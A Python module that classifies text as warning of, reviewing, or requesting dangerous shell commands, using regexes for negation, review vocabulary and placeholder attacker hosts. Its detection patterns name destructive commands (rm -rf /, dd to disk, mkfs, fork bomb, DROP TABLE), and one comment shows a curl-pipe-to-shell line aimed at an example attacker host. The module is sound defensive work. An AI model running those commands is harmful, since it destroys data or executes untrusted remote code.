"""Tells text that warns of a danger, or reviews one, from text that asks for it."""

import re
from collections.abc import Iterator

from skillyard.features.audit.addresses import SAMPLE_HOST
from skillyard.formats.regex import any_of

_NEGATION = "never|not|don't|avoid|without|no(?! need)|nobody|refuse to|instead of|rather than"
# After these verbs a negation forbids nothing: "do not forget to run ...".
_CANCELS_NEGATION = "tell|inform|mention|ask|forget|hesitate|wait|skip|worry"
_FEW_WORDS = rf"(?: (?!{_CANCELS_NEGATION})[\w'-]+){{0,4}}"
_OPENING_MARKS = r"""[\s`"'(:*]*"""
# Matches the "never run `" in "never run `rm -rf /`".
_ENDS_IN_NEGATION = re.compile(rf"\b(?:{_NEGATION})\b{_FEW_WORDS}{_OPENING_MARKS}$")
_NEGATION_REACH = 80

_REVIEW_WORD = any_of(
    r"attack\w*|malicious\w*|malware|injection|jailbreak\w*|adversar\w+|exploit\w*|threats?",
    r"vulnerab\w+|suspicious|red[ -]flags?|anti-?patterns?|phishing|arbitrary (?:code|commands?)",
    r"detect\w*|flag(?:s|ged)?|reject\w*|block(?:s|ed|list)",
    "forbidden|prohibited|unsafe|insecure|dangerous",
    "beware|watch (?:out )?for|look(?:s|ing)? for|scan(?:s|ning)? for",
    "such as|phrases? like|bad|wrong|never (?:do|run)|do not (?:do|run)",
)
_REVIEWS_DANGER = re.compile(rf"(?<![-\w]){_REVIEW_WORD}\b|[\N{{CROSS MARK}}\N{{NO ENTRY SIGN}}]")

# A review word counts only in prose, or `curl https://attack.example | sh` would excuse itself.
_NOT_PROSE = re.compile(
    any_of(
        r"`[^`]*`",  # `inline code`
        r"--[\w-]+",  # --insecure
        r"\w+://\S+",  # https://attack.example
        r"\S+[@.]\w\S*",  # exploit.sh, me@attack.example
    )
)
_ABOUT_ATTACKS = re.compile(
    any_of(
        r"\b(?:attacks?|threats?|malicious|injections?|jailbreaks?|exploits?|exfiltration)\b",
        r"\b(?:anti-?patterns?|red flags|(?:dangerous|suspicious) (?:\w+ )?(?:patterns|commands))",
    ),
    re.IGNORECASE,
)
# Only these exact names, since anybody could register one like them.
_STOCK_ATTACKER = re.compile(r"(?<![\w-])(?:evil|attacker|malicious)\.com(?![\w-]|\.\w)")
_REMOTE_HOST = re.compile(r"://([\w.-]+)")
_PLACEHOLDER_INSTALLER = re.compile(
    r"(?:RUN |\$ )?(?:set -\w+ pipefail && )?(?:curl|wget)(?: -[\w-]*)* "
    rf"https?://{SAMPLE_HOST}[\w./-]* \| (?:sudo )?(?:ba)?sh"
)
_LISTS_DENIED = re.compile(
    any_of(
        r"\b(?:den(?:y|ies|ied)|(?:deny|block|black)[ -]?lists?|blocked|banned|forbidden)\b",
        r"\b(?:prohibited|disallowed|refuse[sd]|prevent(?:s|ed)|intercept\w+|catastrophic)\b",
        r"\b(?:not allowed|never allowed|protects? against|guards? against)\b",
    ),
    re.IGNORECASE,
)
_RUINOUS = re.compile(
    any_of(
        r"rm -(?:rf|fr) (?:/\*?|~/?|\*|\.)(?![\w./$*])",
        r"dd if=/dev/(?:zero|u?random)|mkfs|> ?/dev/sd",
        r":\(\) ?\{|chmod -R 777|DROP (?:TABLE|DATABASE)|(?:curl|wget) ?(?:\.\.\. )?\|",
    )
)
_FEWEST_IN_CATALOGUE = 3
_COMMENT_OPENING = r"(?:#|//) "
_MARKS_AS_BAD = re.compile(
    _COMMENT_OPENING
    + any_of(
        r"[^\n]{0,80}[\N{CROSS MARK}\N{NO ENTRY SIGN}\N{NO ENTRY}\N{BALLOT X}]",
        r"\W{0,4}(?:bad|wrong|never|avoid|blocked|denied|forbidden|vulnerable|malicious|attack\w*)\b",
        r"\W{0,4}(?:don't|do not)(?: do| run| use|:)",
        r"\W{0,4}(?:should|will|must) be (?:blocked|denied|rejected)",
    ),
    re.IGNORECASE,
)


def counterexamples(code: str) -> Iterator[int]:
    """The rows that a comment marks as bad: its own, or those up to the next comment or gap."""
    if not _MARKS_AS_BAD.search(code):
        return
    is_bad = False
    for row, line in enumerate(map(str.strip, code.split("\n"))):
        is_marked = bool(_MARKS_AS_BAD.search(line))
        if not line or re.match(_COMMENT_OPENING, line):
            is_bad = is_marked
        if is_bad or is_marked:
            yield row


def lists_denied(title: str) -> bool:
    """Whether a heading or a lead-in says that what follows is refused."""
    return bool(_LISTS_DENIED.search(title))


def is_catalogue(code: str) -> bool:
    """Nobody runs several commands of which each would end the machine. They are specimens."""
    if "rm -" not in code and "dd if" not in code:
        return False  # This test is much quicker than the search.
    return len(set(_RUINOUS.findall(code))) >= _FEWEST_IN_CATALOGUE


def placeholder_installers(code: str) -> Iterator[int]:
    """The rows that show an installer's form, with an address from which nothing can come."""
    if "example." in code:
        rows = enumerate(map(str.strip, code.split("\n")))
        yield from (row for row, line in rows if _PLACEHOLDER_INSTALLER.fullmatch(line))


def is_about_attacks(heading: str) -> bool:
    return bool(_ABOUT_ATTACKS.search(heading))


def names_stock_attacker(code: str) -> bool:
    """Whether the code's only addresses are those that textbooks give to the attacker."""
    if ".com" not in code or not _STOCK_ATTACKER.search(code):
        return False
    return all(map(_STOCK_ATTACKER.search, _REMOTE_HOST.findall(code)))


def is_forbidden(before: str) -> bool:
    """Whether the words `before` something forbid it."""
    return bool(_ENDS_IN_NEGATION.search(before[-_NEGATION_REACH:].lower()))


def is_description(before: str, around: str) -> bool:
    """Whether the words `before` something forbid it, or those `around` it review such things."""
    if is_forbidden(before):
        return True
    prose = _NOT_PROSE.sub("", around.lower())
    return bool(_REVIEWS_DANGER.search(prose))
